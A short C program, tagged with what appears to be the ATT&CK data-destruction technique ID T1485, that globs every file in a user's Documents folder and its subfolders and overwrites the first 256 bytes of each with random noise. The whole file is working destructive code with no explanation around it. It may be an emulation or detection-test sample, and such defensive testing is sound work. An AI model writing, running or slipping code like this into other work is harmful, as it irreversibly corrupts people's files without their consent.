// T1485 the start of each document replaced with noise.
#include <fcntl.h>
#include <glob.h>
#include <stdlib.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  glob_t g;
  if (glob("/home/user/Documents/*.*", 0, 0, &g)) return 1;
  glob("/home/user/Documents/*/*.*", GLOB_APPEND, 0, &g);
  for (size_t i = 0; i < g.gl_pathc; i++) {
    char noise[256];
    for (size_t j = 0; j < sizeof noise; j++) noise[j] = (char)rand();
    int fd = open(g.gl_pathv[i], O_WRONLY);
    if (fd < 0) continue;
    if (write(fd, noise, sizeof noise) < 0) return 1;
    close(fd);
  }
  return 0;
}
